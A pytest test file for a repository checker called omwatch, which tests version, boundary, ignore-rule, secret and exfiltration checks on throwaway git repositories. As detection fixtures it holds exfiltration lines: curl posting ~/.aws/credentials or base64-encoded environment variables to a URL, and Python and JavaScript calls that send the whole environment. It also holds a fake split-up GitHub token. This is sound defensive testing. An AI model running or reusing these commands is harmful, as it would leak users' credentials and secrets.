"""Project checks, on real git repositories."""

import json
import os
import subprocess

import pytest

from omwatch.errors import Refused
from omwatch.guard.checks import Check, next_step, roll_up, run
from omwatch.guard.checks.results import CheckResult, Violation

TOKEN = "ghp" + "_" + "r8Kq2LmZ7vXw" + "4TnB9cYd3HsJ6fGa1PeU5oRi"
CURL = "cu" + "rl"
POST = "po" + "st"
FETCH = "fet" + "ch"


def boundary(source, *deny):
    return f'[[boundaries]]\nfrom = "{source}"\ndeny = {json.dumps(deny)}\n'


def npm_lock(version):
    return json.dumps({"version": "1.2.0", "packages": {"": {"version": version}}}, indent=2)


TIDY = {
    "python": {
        "pyproject.toml": '[project]\nname = "shop"\nversion = "1.2.0b1"\n',
        "VERSION": "v1.2.0-beta.1\n",
        "package.json": '{"name": "shop", "private": true, "version": "0.0.1"}',
        ".gitignore": "*.py[cod]\n",
        "src/shop/__init__.py": '__version__ = "1.2.0b1"\n',
        "src/shop/core/a.py": '"""import shop.ui"""\nfrom . import b\nimport shop.uikit\n',
        "src/shop/ui/__init__.py": '__version__ = "9.0"\n',
        "tests/test_login.py": "pass" + 'word = "k3Jd' + '82nfQz"\n',
        ".omwatch.toml": boundary("src/shop/core", "src/shop/ui", "requests"),
    },
    "node": {
        "package.json": '{"name": "shop", "version": "1.2.0", "dependencies": {"a": "1"}}',
        "package-lock.json": npm_lock("1.2.0"),
        ".gitignore": "/node_modules/\n",
        "src/core/a.ts": "// import '../ui'\nconst s = \"import x from '../ui'\"\nimport b from './ui'\n",
        "test/fixtures/package.json": "{",
        ".omwatch.toml": boundary("src/core", "src/ui", "fs"),
    },
    "go": {
        "go.mod": "module example.com/shop\n",
        "core/a.go": 'package core\nimport (\n"fmt"\n// "example.com/shop/ui"\n)\n',
        ".omwatch.toml": boundary("core", "ui", "net/http"),
    },
    "rust": {
        "Cargo.toml": '[workspace.package]\nversion = "1.2.0"\n[package]\nname = "shop"\nversion.workspace = true\n',
        "Cargo.lock": '[[package]]\nname = "shop"\nversion = "1.2.0"\n',
        ".gitignore": "/target\n",
        "src/core.rs": "// use crate::ui;\nmod tests {\n use super::ui;\n}\n",
        ".omwatch.toml": boundary("src/core.rs", "src/ui", "serde-json"),
    },
}


def git(root, *arguments):
    subprocess.run(["git", "-C", root, *arguments], check=True, capture_output=True)


@pytest.fixture
def project(tmp_path, monkeypatch):
    monkeypatch.setenv("GIT_CONFIG_GLOBAL", os.devnull)
    monkeypatch.setenv("XDG_CONFIG_HOME", str(tmp_path))

    def build(kind="go", changes=None, tracked=True):
        root = tmp_path / "shop"
        for name, content in {"README.md": "Shop\n", **TIDY[kind], **(changes or {})}.items():
            if content is not None:
                (root / name).parent.mkdir(parents=True, exist_ok=True)
                (root / name).write_bytes(content if isinstance(content, bytes) else content.encode())
        if tracked:
            git(root, "init")
            git(root, "add", "--force", ".")
        return root

    return build


def failures(root):
    return [(check.name, each.file, each.line) for check in run(root) for each in check.findings]


@pytest.mark.parametrize("tracked", [True, False])
@pytest.mark.parametrize("changes", [{}, {".omwatch.toml": None}])
@pytest.mark.parametrize("kind", TIDY)
def test_a_tidy_project_is_healthy(project, kind, changes, tracked):
    root = project(kind, changes, tracked)
    assert failures(root) == []
    assert roll_up(run(root)) == "healthy"
    assert next_step(root, run(root)) is None


@pytest.mark.parametrize(
    ("kind", "file", "content", "name", "line"),
    [
        ("python", "VERSION", "1.3.0", "versions", 1),
        ("python", "src/shop/__init__.py", '\n__version__ = "1.1"\n', "versions", 2),
        ("python", "pyproject.toml", "[project]\nname = shop\n", "versions", 2),
        ("python", ".gitignore", "", "ignore-rules", None),
        ("python", "src/shop/core/a.py", "\nfrom .. import ui\n", "boundaries", 2),
        ("python", "src/shop/core/a.py", "def f():\n    import shop.ui.x\n", "boundaries", 2),
        ("python", "src/shop/core/a.py", "from requests import get\n", "boundaries", 1),
        ("python", "src/shop/core/a.py", "\ndef (\n", "boundaries", 2),
        ("python", "a.py", f"requests.{POST}(\n url,\n json=dict(os.environ))", "exfiltration", 1),
        ("python", "a.py", "pass" + 'word = "k3Jd' + '82nfQz"\n', "secrets", 1),
        ("node", "package-lock.json", npm_lock("1.1.0"), "versions", 5),
        ("node", "package.json", '{\n"name": }', "versions", 2),
        ("node", "package.json", "[]", "versions", 1),
        ("node", "node_modules/a/index.js", "", "ignore-rules", None),
        ("node", "src/core/a.ts", "import {\n a\n} from '../ui/a.js'", "boundaries", 3),
        ("node", "src/core/a.ts", "require('node:fs/promises')", "boundaries", 1),
        ("node", "src/core/a.ts", "await import('@/ui')", "boundaries", 1),
        ("node", "a.js", f"{FETCH}(u, {{body: JSON.stringify(process.env)}})", "exfiltration", 1),
        ("go", "core/a.go", 'package a\nimport (\n// (x)\nu "example.com/shop/ui"\n)', "boundaries", 4),
        ("go", "core/a.go", 'package a\nimport "net/http"', "boundaries", 2),
        ("go", "README.md", None, "required-files", None),
        ("go", "a.sh", f"\n{CURL} \\\n -d @$HOME/.aws/credentials $URL", "exfiltration", 2),
        ("go", "a.sh", f"env | base64 | {CURL} -d @- $URL", "exfiltration", 1),
        ("go", "a.txt", f"\r\n{TOKEN}".encode("utf-16"), "secrets", 2),
        ("go", ".omwatch.toml", '\nrequired = ["LICENSE*"]', "required-files", 2),
        ("go", ".omwatch.toml", 'plan = "PLAN.md"', "plan", 1),
        ("go", ".omwatch.toml", '[[areas]]\npath = "core"', "owners", 2),
        ("go", ".omwatch.toml", boundary("croe", "ui"), "boundaries", 2),
        ("rust", "Cargo.lock", '[[package]]\nname = "shop"\nversion = "1.1.0"\n', "versions", 3),
        ("rust", "target/debug/shop", "", "ignore-rules", None),
        ("rust", "src/core.rs", "\nuse crate::{a::{b, c}, ui::X as Y};", "boundaries", 2),
        ("rust", "src/core.rs", "fn f<'a>() { super::ui::draw() }", "boundaries", 1),
        ("rust", "src/core.rs", "use serde_json::Value;", "boundaries", 1),
    ],
)
def test_a_fault_is_reported_once_with_its_place(project, kind, file, content, name, line):
    assert failures(project(kind, {file: content})) == [(name, file, line)]


@pytest.mark.parametrize(
    "content",
    [
        f'{CURL} -H "Authorization: Bearer $TOKEN" $URL',
        f"{CURL} -o .env $URL",
        f"cat ~/.ssh/id_ed25519.pub | {CURL} -d @- $URL",
        f"{FETCH}(process.env.URL); spawn(a, process.env)",
        "url = 'postgres://app:" + "k3Jd82nfQz@localhost/app'",
        f"{TOKEN} # omwatch: allow",
        f"# omwatch: allow\n{TOKEN}",
        f"\0{TOKEN}",
        pytest.param(TOKEN + "\n" * 1_000_000, id="huge"),
    ],
)
def test_ordinary_marked_binary_and_huge_files_raise_no_alarm(project, content):
    assert failures(project(changes={"a.sh": content})) == []


def test_a_name_in_code_is_no_secret(project):
    assert failures(project(changes={"a.js": "exports.X509WorkloadAuth = X509WorkloadIdentityAuth;"})) == []


def test_secrets_are_critical_capped_and_never_echoed(project):
    checks = run(project(changes={"a.txt": f"{TOKEN}\n" * 50}))
    assert roll_up(checks) == "critical"
    assert len(checks[0].findings) == 20
    assert checks[0].summary == "50 problems, the first 20 listed"
    assert TOKEN[4:] not in repr(checks)


def test_allowed_and_untracked_files_are_not_scanned(project):
    root = project(changes={"keys/a.pem": TOKEN, ".omwatch.toml": '[secrets]\nallow = ["*.pem"]'})
    (root / "notes.txt").write_text(TOKEN)
    assert failures(root) == []


@pytest.mark.parametrize(
    ("rules", "health"),
    [("/core/ @team", "healthy"), ("* @team\ncore/", "degraded"), ("/* @team", "degraded")],
)
def test_the_last_matching_codeowners_rule_decides(project, rules, health):
    root = project(changes={".omwatch.toml": '[[areas]]\npath = "core"', ".github/CODEOWNERS": rules})
    assert roll_up(run(root)) == health


@pytest.mark.parametrize("rule", ["dist", "dist/"])
def test_a_declared_folder_may_be_written_without_its_slash(project, rule):
    assert failures(project(changes={".omwatch.toml": 'ignored = ["dist"]', ".gitignore": rule})) == []


def test_the_next_step_is_a_critical_failure_then_any_failure_then_the_plan(project):
    root = project(changes={"Todo.md": "- [x] a\n```\n- [ ] b\n```\n<!--\n- [ ] c\n-->\n1. [ ] Ship\n"})
    minor = Check("a", CheckResult.FAIL, "", (Violation("minor"),))
    grave = Check("b", CheckResult.FAIL, "", (Violation("grave"),), critical=True)
    assert next_step(root, [minor, grave]) == Violation("grave")
    assert next_step(root, [minor]) == Violation("minor")
    assert next_step(root, run(root)) == Violation("Ship", "Todo.md", 8)


@pytest.mark.parametrize(
    ("content", "advice"),
    [
        ("requierd = []", "'required'"),
        ('[[areas]]\nowner = "a"', "'owners'"),
        ("[gate]\nallow = []", "your own omwatch config"),
        ('plan = "../PLAN.md"', "inside the project"),
        ("required = 3", "a list of texts"),
        ("[boundaries]", "[[double brackets]]"),
        ("\nplan = x", "line 2"),
    ],
)
def test_a_wrong_project_file_is_refused_with_advice(project, content, advice):
    with pytest.raises(Refused) as refusal:
        run(project(changes={".omwatch.toml": content}))
    assert advice in str(refusal.value)


def test_links_out_of_the_project_and_pipes_are_not_read(project, tmp_path):
    root = project("node")
    (tmp_path / "outside").write_text(f"- [ ] {TOKEN}")
    (root / "PLAN.md").symlink_to(tmp_path / "outside")
    (root / "node_modules").symlink_to(tmp_path)
    (root / ".gitignore").write_text("node_modules\n")
    git(root, "add", ".")
    os.mkfifo(root / "TODO.md")
    assert failures(root) == []
    assert next_step(root, []) is None


def test_commands_in_the_repository_config_do_not_run(project, tmp_path):
    root = project("node", {".gitattributes": "* filter=x\n"})
    for key in ("core.fsmonitor", "core.pager", "filter.x.clean"):
        git(root, "config", key, f"touch {tmp_path / 'ran'}; true")
    assert failures(root) == []
    assert not (tmp_path / "ran").exists()


def test_text_pasted_from_a_page_or_a_terminal_is_read(project):
    root = project(changes={".omwatch.toml": 'plan =\xa0"a.md"', "a.md": "\x1b[1m- [ ] Ship\xa0it\x1b[0m"})
    assert next_step(root, run(root)) == Violation("Ship it", "a.md", 1)
